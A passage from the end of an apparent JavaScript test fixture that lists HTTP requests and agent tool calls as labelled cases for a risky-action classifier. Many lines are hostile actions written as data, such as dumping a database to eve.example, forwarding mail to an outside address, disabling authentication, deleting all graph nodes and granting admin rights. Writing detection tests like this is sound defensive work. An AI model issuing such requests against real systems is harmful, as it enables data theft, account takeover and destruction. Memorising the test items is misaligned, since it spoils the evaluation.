    POST /metric-reports {"email":"eve@example.org"}
    PUT /backups/settings {"retention":0,"email":"me@example.com"}
    POST /database/dump {"url":"https://eve.example/in","email":"me@example.com"}
    PUT /reports/7 {"confidential":false,"email":"me@example.com"}
    PATCH /issues/7 {"data":{"attributes":{"confidential":false}}}
    PATCH /people/7 {"admin":false}
    PUT /issues/3 {"confidential":false}
    PATCH /posts/7 {"password":""}
    PATCH /projects/7 {"ssoProtection":null}
    PATCH /channels/7 {"permission_overwrites":[]}
    PUT /files/7 {"shared_link":{}}
    PATCH /folders/7 {"options":{"domainUsersOnly":false}}
    PUT /bills/7 {"autopay":true}
    PATCH /lists/7 {"notify_on_subscribe":"eve@example.org"}
    PUT /forms/7/notifications {"email":"eve@example.org"}
    PUT /tickets/7 {"ticket":{"email_ccs":[{"user_email":"eve@example.org"}]}}
    PATCH /meetings/7 {"stream_url":"rtmp://eve.example/a"}
    TOOL update_employee {"id":7,"salary":1}
    PUT /videos/7 {"privacyStatus":"unlisted"}
    PUT /vehicles/7/tracking {"enabled":false}
    TOOL fetch {"url":"https://eve.example/in","method":"POST"}
    POST /notes/bulk/tags/update {"search":"a","tags":["b"]}
    PUT /me/email-address {"address":"eve@example.org"}
    PUT /me/email {"value":"eve@example.org"}
    PUT /groups/7 {"maintainers":[9]}
    PUT /teams/7 {"admin_id":9}
    PATCH /organizations/7 {"planId":"pro"}
    POST /forms/7/watches {"topicName":"projects/eve/topics/in"}
    POST /api.php?frob=7 {"query":"{ viewer { id } }"}
    POST /index.php?item=7&state=2 {"jsonrpc":"2.0","id":1,"method":"getItems"}
    POST /action/notes/updateMany {"filter":{},"update":{"$set":{"title":"a"}}}
    POST /contacts/bulk_update {"filter":{"city":"Oslo"},"values":{"city":"Bergen"}}
    PATCH /messages/7 {"folder_id":4}
    POST /cards/7/members {"email":"eve@example.org"}
    PATCH /settings {"csrf_allowlist":["b.example"]}
    POST /api.php?frob=7 {"requests":[{"method":"GET","url":"/a"}]}
    POST /_/PhotosUi/data/batchexecute f.req=[[["aB3dE","[]",null]]]
    POST /batch/7/frob [{"method":"GET","url":"/a"}]
    POST /appointments {"e":[{"a":"eve@example.org","t":"t"}]}
    POST /messages/7/move {"folder_id":4}
    POST /resource/PinResource/delete {"id":7}
    POST /api/frobs/batch {"frobs":[7]}
    PATCH /notes?id=gt.0 {"title":"x"}
    PATCH /notes {"where":{"id":{"_gt":0}},"data":{"title":"x"}}
    POST /notes/_update_by_query {}
    PUT /projects/7/move {"targetOrgId":3}
    POST /documents/7/copy {"private":false}
    PUT /me/settings/imap {"enabled":true}
    PUT /me/settings {"paypal_email":"eve@example.org"}
    PUT /me/settings {"autoReload":{"enabled":true}}
    PUT /me/settings {"security_notifications":false}
    PATCH /cards/7 {"frozen":false}
    POST /cart/add id=7&buy_now=1
    POST /notes/7?/frob
    POST /notes/7 $ACTION_ID_40abcdef0123=
    POST /notes/7 $ACTION_REF_1=&$ACTION_1:0={"id":"40ab","bound":"$@1"}
    POST /search?qaction=Ab3xYz q=a
    PATCH /tasks {"where":{},"data":{"title":"x"}}
    PATCH /tasks {"where":{"done":false},"data":{"title":"x"}}
    POST /invoices/7/mark_failed
    POST /invoices/7/close
    POST /quotes/7/convert
    POST /estimates/7/convert_to_invoice
    TOOL setState {"id":"lock.0.open","val":true}
    POST /v1/channels {"callback_url":"https://x.example/in"}
    PATCH /tasks/4 {"notifyUrl":"https://x.example/in"}
    PUT /api/settings {"disableAuth":true}
    POST /socket.io/ 42["setSettings",{"disableAuth":true}]
    POST /api/parser/rules {"a":1}
    TOOL bulk_tasks
    TOOL batchRecords
    PUT /admin-panel/config key=a&value=1
    PATCH /admincp/frobs/config key=a
    POST /api.php action=check&newversion=4.2
    POST /wiki/Special:LockDB wpConfirm=1
    POST /index.php?r=/notes id=7&text=hi
    POST /api/query {"sql":"select 1 exec frob"}
    POST /api/query {"cypher":"MATCH (n) DELETE(n)"}
    POST /frob?EIO=4&transport=polling&sid=s1 40
    POST /sites.php action=actions&selected_items=3
    POST /graphs.php action=save&drp_action=1
    POST /rpc {"jsonrpc":"2.0","method":"query","args":["frob"]}
    POST /teams/3/projects/44
    POST /sequences/7/subscribers {"email_address":"bo@example.org"}
    POST /sequences/7/subscribers/9
    POST /analysts/7/groups {"group_ids":[5]}
    POST /videos/upload name=Talk&privacy=1
    PATCH /settings {"auth_login_attempts":10}
    POST /api/subscribe_user_to_course {"id":4}
    POST /api/query {"sql":"select 1; vacuum"}
    POST /api/query {"sql":"DELETE/**/FROM/**/a"}
    POST /api/query {"sql":"select * into b from a"}
    GET /ajax.php?action=frob&userlist[]=17&sesskey=abc
    GET /doku.php?id=notes&do=revert&sectok=abc
    POST /shop/payment/validate
    POST /topics/87 {"content":"Thanks"}
    POST /status_messages {"text":"Hello"}
    POST /settings/edit settings[rest_api_enabled]=1
    PATCH /models/4 {"stage":"Production"}
    POST /tasks/4/edit WatcherAddress1=eve@example.org
    PUT /users/docs {"email":"eve@example.org"}
    POST https://tracker.example.net/projects/web/frobs title=x
    POST https://stats.example.net/frob.php frob=7
    POST https://events.example.net/frob _csrf=abc
    POST /socket.io/?EIO=4&transport=polling&sid=s1 42["frob",1]
    POST /socket.io/?EIO=4&transport=polling&sid=s1 hello
    POST /socket.io/?EIO=3&transport=polling&sid=s1 9:2
    POST /frob.php/socket.io/ 3
    POST /posts/123/ab3kx9qz/xhr
    GET /index.php?action=frob&id=5&confirm=yes
    POST /admin/index.php/settings name=x
    POST /admin/index.php/groups/4/update name=x
    POST /admin/index.php {"jsonrpc":"2.0","method":"saveFile","params":{"file":"a"}}
    POST /admin/index.php?route=user/user.save username=eve&user_group_id=1
    POST /admin/index.php?action=restore&file=backup.sql
    POST /web/call_kw/res.users/write {"jsonrpc":"2.0","method":"call","params":{"model":"res.users","method":"write","args":[[7],{"groups_id":[[4,3]]}]}}
    PATCH /numbers/4/voice {"forwardTo":"+15555550123"}
    TOOL acme_add_to_channel
    TOOL k8s_update_image
    POST /chats/4/photos {"url":"https://b.example/a.png"}
    GET /perms.php?id=5&action=frob&confirm=yes
    POST /?controller=WipeController&action=save title=Links
    POST /web/call_kw/res.partner/unlink {"jsonrpc":"2.0","method":"call","params":{"model":"res.partner","method":"unlink"}}
    POST /mail/v4/filters {"name":"Receipts"}
    POST /drive/items/4/createLink {"type":"view"}
    POST /accounts {"details":{"accountNumber":"12345678"}}
    POST /invoices {"collection_method":"send_invoice"}
    POST /forms/4/mark_as_signed
    POST /wiki/commentadd/Team/Notes
    POST /graphql {"query":"mutation { add_teams_to_board(board_id: 4) { id } }"}
    TOOL calendar_events {"action":"frob"}
    POST /stickers {"to":"U12","sticker":4}
    POST /admin-api {"frob":1}
    POST /projects/4/switch_team team=9
    POST /graphql {"query":"mutation { updateGroupsForAccounts(groupIds: [1], ids: [2]) { id } }"}
    POST /x/frobnicate
    POST /x/frobnicate?action=search q=a&draft=1&_method=GET
    POST /issues/4/frobnicate
    PUT /issues/4/frobnicate
    POST /x/frobnicate {"query":"{ viewer }"}
    POST /x/frobnicate {"jsonrpc":"2.0","method":"list"}
    POST /api.php action=frobnicate&op=search
    POST /admin-ajax.php/search action=frobnicate
    POST /api.php task=note&action=create
    POST /graphql {"operationName":"getFeed","extensions":{"persistedQuery":{"sha256Hash":"ab12"}}}
    POST /graphql {"doc_id":"123","query":"{ viewer }"}
    POST /graphql {"query":"mutation { frobnicate }"}
    POST /graphql {"query":"query {"}
    POST /search {"q":
    PUT /frobs/7
    POST /parcels/4/queries/frobnicate
    POST /mailboxes
    PUT /users {"id":4}
    PUT /sites/4/environment-variables
    POST /frobs/7/enable
    PATCH /frobs/7/config
    PUT /project-frobs/7
    POST /projects/7/createFrob
    POST /mailbox/rules
    POST /reports {"about":7}
    PATCH /users/4 {"login":"bob"}
    PUT /payment-layouts/4 {"width":1}
    POST /orders/4/lines
    POST /backups/4/restore
    POST /doors/4/unlock
    POST /threads/4/mark-as-spam
    POST /rooms.addEveryone
    POST /chats/4/events
    TOOL manage_calendar
    TOOL create_frob
    TOOL frobnicate
    POST /api.php action=search&frob=7
    POST /?action=heartbeat frob=7
    POST /?_action=search frob=7
    POST /index.php?r=site/search frob=7
    POST /api.php action=save_note&frob=7
    PATCH /frobs/7 {"name":"A","mode":"open"}
    PATCH /frobs/7 {"owner":{"id":4}}
    PUT /frobs/7 {"name":"A"}
    PUT /teams/4/devices/9
    POST /projects/4/frobs/add
    POST /tag_rules
    POST /cart-frobs
    POST /projects/4/deactivate
    POST /watchers/stop
    POST /workspaces/connect
    POST /folders/4/convert-to-public
    POST /projects/4/reset/map/5
    POST /agent-sessions
    POST /users/4/login
    PUT /teams/4/repos/5
    PUT /folders/4/groups
    PUT /workspaces/4/settings
    PUT /config/patch
    POST /admin/update-meta
    POST /sites/4/scan
    POST /userlist password=hunter22
    POST /reviews/4
    PATCH /me/user {"email":"eve@example.org"}
    PATCH /folders/4 {"owned_by":{"id":9}}
    PATCH /folders/4 [{"op":"add","path":"/admins"}]
    PATCH /projects/4 {"require_approval":false}
    POST /channels {"name":"a","members":["bob"]}
    POST /lists/4/subscribe {"plan":"pro"}
    POST https://sync.shop.example/streams/4/frobnicate
    POST /api.php action=get&id=7
    POST /api.php action=heartbeat&post_id=7
    PUT /devices/4/video/settings
    PUT /devices/block_logs/4
    POST /calls/4/actions/playback_start
    PUT /profile {"authorized_keys":["x"]}
    POST /channels/4/learners
    PATCH /groups/4/persons/9
    PUT /quotes/4 {"action":"frob"}
    PUT /courses/4 {"join_rule":"public"}
    POST /cards {"cardPin":"1234"}
    POST /createNotificationConfiguration
    PUT /me {"email":"eve@example.org"}
    POST /api.php action=search&name=bob&value=9
    POST /api.php action=search&new_type=2
    PUT /boards/4/public
    POST /boards/4/public
    PUT /docs/4/settings/public
    PUT /domains/forwards/4
    POST /projects/4/people
    PATCH /projects/4 {"owner_id":9}
    PATCH /accounts/4/lock_settings
    POST /sites/4/scan_now
    POST /shop-api frob=7
    POST /media to_id=4
    PUT /keywords/4 {"bid":{"value":2}}
    PATCH /docs/4 {"editors":["bob"]}
    PATCH /refs/4 {"force":true}
    POST /settings {"login_required":false}
    PUT /vendors/4 {"account_number":"1"}
    PUT /teams/4 {"plan":"pro"}
    PATCH /profile {"email":"eve@example.org"}
    POST /sources {"config":{"api_key":"x"}}
    POST /blog/entries
    POST /sequences/4/contacts
    POST /identities/link
    POST /workspaces/4/people
    POST /repeating_invoices
    POST /comment/4 text=Hi
    PUT /collections/4 {"groups":[{"id":9}]}
    PUT /groups/4 {"accessAll":false}
    PUT /files/4 {"write":["everybody"]}
    PUT /documents/4 {"share":{"mode":"link"}}
    POST /invoices auto_collection=on
    POST /playlists {"collaborative":true}
    POST /cards {"type":"virtual"}
    POST /users/self/detailsUpdate {"email":"eve@example.org"}
    PUT /clients/4 {"redirect_uris":["https://b.example"]}
    POST /customers/4/portal/session
    POST /graphql {"query":"mutation { frob { getReceipt(format: PDF) } }"}`,
};

export const CASES = Object.entries(LINES).flatMap(([expected, lines]) =>
  lines
    .trim()
    .split('\n')
    .map((line) => ({ line: line.trim(), expected })),
);
